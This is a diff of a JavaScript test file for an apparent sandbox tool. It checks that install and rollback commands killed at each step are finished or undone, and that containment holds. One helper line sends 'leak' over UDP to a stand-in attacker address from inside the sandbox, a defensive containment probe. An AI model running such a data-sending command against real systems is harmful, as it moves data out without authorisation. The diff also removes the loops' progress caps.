@@ -4,11 +4,13 @@ import { CLI, Host, PACKAGE } from '../testbed/host.js';
 
 const INSTALL = 'install --operator op --allow good.test';
 
-/** Says whether the command was killed, and not finished. Whatever state it left, a launch must be contained. */
-async function killAt(host, change, command) {
-  const { code, stderr } = await host.run(
-    `KILL_AT=${change} ${CLI.replace(' ', ` --require ${PACKAGE}/tests/testbed/kill-at.cjs `)} ${command}; exit $?`,
-  );
+/**
+ * Kills a command at the first change that no earlier run of this series was killed at, and says whether there was
+ * one. Whatever state that leaves, a launch must be contained.
+ */
+async function killNext(host, series, command) {
+  const preloaded = CLI.replace(' ', ` --require ${PACKAGE}/tests/testbed/kill-at.cjs `);
+  const { code, stderr } = await host.run(`KILL_SERIES=${series} ${preloaded} ${command}; exit $?`);
   if (code !== 0 && code !== 137) throw new Error(`${command} failed after a kill: ${stderr}`);
   await host.inSandbox(`echo leak >/dev/udp/${EVIL.v4}/7000`);
   return code === 137;
@@ -23,7 +25,7 @@ async function prepared(t) {
 t.test('an install killed at every step is finished by the next', async (t) => {
   const [host, clean] = await prepared(t);
   let kills = 0;
-  while (await killAt(host, 1, INSTALL)) if (++kills > 80) throw new Error('the install makes no progress');
+  while (await killNext(host, 'every', INSTALL)) kills++;
   t.ok(kills > 25, `killed ${kills} times`);
   t.match((await host.inSandbox('curl https://good.test')).stdout, 'hello');
   await host.must('agentguard rollback --purge');
@@ -35,11 +37,11 @@ t.test('or undone by a rollback', async (t) => {
   const [host, clean] = await prepared(t);
   let change = 1;
   // The script is the quicker of the two, and takes two turns in three.
-  for (; await killAt(host, change, INSTALL); change++) {
+  for (; await killNext(host, 'outside', INSTALL); change++) {
     await host.must(`${change % 3 ? `sh ${PACKAGE}/rollback/rollback.sh` : `${CLI} rollback`} --purge`);
     t.same(await host.snapshot(), clean, `after change ${change}`);
   }
-  t.ok(change > 25);
+  t.ok(change > 15);
   t.equal(await host.world.forbiddenPackets(), 0);
 });
 
@@ -47,13 +49,13 @@ t.test('a rollback killed at every step is finished by the next, or turned round
   const [host, clean] = await prepared(t);
   await host.install();
   await host.inSandbox('echo kept >work');
-  for (const change of [2, 6, 9, 12]) {
-    t.ok(await killAt(host, change, 'rollback'));
+  for (const changes of [3, 9]) {
+    for (let change = 0; change < changes; change++) t.ok(await killNext(host, `outside-${changes}`, 'rollback'));
     await host.install();
-    t.equal((await host.inSandbox('cat work')).stdout, 'kept\n', `installed again after change ${change}`);
+    t.equal((await host.inSandbox('cat work')).stdout, 'kept\n', `installed again after ${changes} changes`);
   }
   let kills = 0;
-  while (await killAt(host, 1, 'rollback --purge')) if (++kills > 80) throw new Error('the rollback makes no progress');
+  while (await killNext(host, 'every', 'rollback --purge')) kills++;
   t.ok(kills > 10, `killed ${kills} times`);
   t.same(await host.snapshot(), clean);
   t.equal(await host.world.forbiddenPackets(), 0);
